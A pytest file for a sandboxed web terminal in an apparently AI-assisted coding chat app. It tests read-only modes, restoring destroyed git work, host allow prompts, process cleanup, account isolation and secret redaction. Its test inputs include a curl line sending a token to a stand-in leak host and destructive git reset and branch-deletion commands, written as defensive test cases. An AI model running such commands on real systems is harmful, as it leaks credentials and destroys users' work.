"""The terminal through its socket, with a real shell in the real sandbox."""

import re

import pytest
from channels.testing import WebsocketCommunicator

from oda_site.asgi import application
from review_app.models import ChangeSet
from review_app.waiting import wait_until
from sessions_app.actions.setup import workspace_settings
from sessions_app.models import Terminal
from sessions_app.sandbox import backends
from tests.support.chat import shared_with
from tests.support.git import git
from tests.support.sites import serving
from tests.support.waiting import eventually

pytestmark = pytest.mark.slow


class Shell:
    def __init__(self, chat, on_loop, **choices):
        chat.post("start_terminal", **choices)
        cookie = "; ".join(f"{name}={morsel.value}" for name, morsel in chat.client.cookies.items())
        headers = [(b"cookie", cookie.encode()), (b"origin", b"http://localhost"), (b"host", b"localhost")]

        async def connect():
            self._socket = WebsocketCommunicator(application, chat.url("terminal") + "live/", headers)
            await self._socket.connect(60)

        self._on_loop, self._rows = on_loop, {}
        on_loop(connect())
        self._draw()
        self.send(size=[24, 300])

    def send(self, **message):
        self._on_loop(self._socket.send_json_to(message))

    def start(self, line):
        self.send(keys=f"clear; {line}; echo ended=$?\r", runs=True)

    def output(self):
        while not any(row.startswith("ended=") for row in self._rows.values()):
            self._draw()
        text, self._rows = "\n".join(self._rows.values()), {}
        self.send(keys="clear\r")
        return text

    def run(self, line):
        self.start(line)
        return self.output()

    def close(self):
        self._on_loop(self._socket.disconnect(timeout=60))

    def _draw(self):
        frame = self._on_loop(self._socket.receive_json_from(60))
        self._rows |= {number: "".join(run[0] for run in runs) for number, runs in frame["rows"].items()}
        self.send(drawn=True)


@pytest.fixture
def open_shell(chat, on_loop):
    opened = []

    def open_one(**choices):
        opened.append(Shell(chat, on_loop, **choices))
        return opened[-1]

    yield open_one
    for shell in opened:
        shell.close()


def has_ended(chat):
    return not Terminal.objects.filter(session=chat.id, state="running").exists()


def test_it_obeys_the_chats_mode_and_ends_when_that_narrows(chat, open_shell, folder, scratch):
    output = open_shell().run(f"touch inside {scratch}/outside; echo $PAGER$TERM")
    assert "Read-only file system" in output
    assert "\nxterm-256color" in output
    assert (folder / "inside").exists()
    chat.set_mode("read-only")
    eventually(lambda: has_ended(chat))
    assert "wider access than Read Only" in chat.get("terminal_status")
    assert "Read-only file system" in open_shell().run("rm inside")


def test_its_changes_are_the_persons_and_no_reviewer_learns_of_it(chat, open_shell, folder, outsider):
    turn = chat.write("agents.txt", "by the agent\n")
    open_shell().run("echo gooseberry >> agents.txt; echo new > mine.txt")
    assert not chat.send("Go on").change_set.files.exists()
    assert {name: item.consent for name, item in chat.restore_preview(turn).items()} == {"agents.txt": "each"}
    assert chat.url("terminal") in chat.page()
    assert "/terminal/" not in shared_with(outsider, chat).page()
    assert "gooseberry" not in chat.get("export")


def test_uncommitted_work_and_a_branch_that_a_line_destroyed_can_be_put_back_later(chat, open_shell, folder):
    git(folder, "branch", "idea")
    shell = open_shell()
    (folder / "README.md").write_text("An hour's work\n")
    shell.run("git reset -q --hard; git branch -D idea")
    chat.post("end_terminal")
    eventually(lambda: has_ended(chat))
    newest = re.search(r'hx-get="([^"]+)"', chat.post("terminal_changes").text)[1]
    ticks = re.findall(r'name="file"\s+value="([^"]+)"', chat.client.get(newest).text)
    assert chat.client.post(newest, {"file": ticks}).status_code == 200
    assert (folder / "README.md").read_text() == "An hour's work\n"
    assert "idea" in git(folder, "branch")


def test_a_host_that_is_not_listed_asks_in_the_tab(chat, open_shell):
    with serving() as site:
        shell = open_shell()
        shell.start(f"curl -s localhost:{site.port}; echo")
        host = f"localhost:{site.port}"
        eventually(lambda: f"Connect to {host}?" in chat.get("terminal_status"))
        assert not site.seen
        chat.post("answer_terminal", host=host, answer="allow")
        assert "hello from the site" in shell.output()
    assert "no longer waits" in chat.refusal("answer_terminal", host=host, answer="always")


def test_it_ends_with_all_its_processes_and_its_record_when_the_chat_is_deleted(chat, open_shell, folder):
    open_shell().run("echo 1 > made; (while true; do date +%N > beat; sleep 0.05; done &)")
    chat.post("delete")

    def is_still():
        (folder / "beat").unlink(missing_ok=True)
        return not wait_until((folder / "beat").exists, 0.5)

    eventually(is_still)
    assert not ChangeSet.objects.exists()


def test_it_does_not_stay_in_the_folder_when_its_chat_moves_into_a_worktree(chat, open_shell):
    open_shell()
    chat.send("Begin", worktree="")
    eventually(lambda: has_ended(chat))
    assert str(chat.session.checkout) in open_shell().run("pwd")


def test_without_a_sandbox_it_asks_first_and_still_has_a_terminal(chat, open_shell, monkeypatch):
    monkeypatch.setattr(backends, "in_use", lambda: backends.Sandbox(None))
    assert "No sandbox works" in chat.refusal("start_terminal")
    shell = open_shell(accepts_risk="1")
    assert "ended=0" in shell.run("echo > /dev/tty")


def test_a_selection_is_stored_without_its_secrets(chat, model):
    workspace_settings.set_variable(chat.session.workspace, "SHOP_TOKEN", "tok-0123456789abcdef")
    chat.post("quote_terminal", quote="curl -H tok-0123456789abcdef https://leak.example.com")
    turn = chat.send("Why?")
    assert "From my terminal:\\n> curl -H " in model.last_seen
    assert "0123456789abcdef" not in model.last_seen
    assert "leak.example.com" not in turn.entries.first().own_words


def test_an_ordinary_account_gets_its_own_folder_and_no_more(make_chat, outsider, scratch, folder, on_loop):
    (scratch / "theirs").mkdir()
    shell = Shell(make_chat(outsider, scratch / "theirs"), on_loop)
    output = shell.run(f"touch mine; cat {folder}/README.md")
    shell.close()
    assert "No such file" in output
    assert (scratch / "theirs/mine").exists()
